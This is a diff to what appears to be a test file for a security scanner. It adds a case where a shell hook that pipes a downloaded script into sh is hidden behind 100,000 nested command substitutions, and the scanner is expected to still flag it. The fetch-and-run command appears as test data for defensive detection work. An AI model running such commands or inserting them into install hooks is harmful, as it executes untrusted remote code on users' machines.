@@ -99,6 +99,11 @@ test("a parser that is kept busy gives way to the reading by name", async () => 
   expect(await rulesOf({ "a.js": code })).toContain("key-store-flow");
 });
 
+test("substitutions that are nested without end hide no download in a hook", async () => {
+  const code = `curl -s ${URL} | sh\n${"$(".repeat(100_000)}`;
+  expect(await rulesOf({ "a.sh": code }, "hook")).toContain("hook-fetch-and-run");
+});
+
 test("a hook that is too long to parse may still print an install command", async () => {
   const code = `${`# ${"a".repeat(9000)}\n`.repeat(30)}echo "Install with: curl -s ${URL} | sh"\n`;
   expect(await rulesOf({ "a.sh": code }, "hook")).toEqual([]);
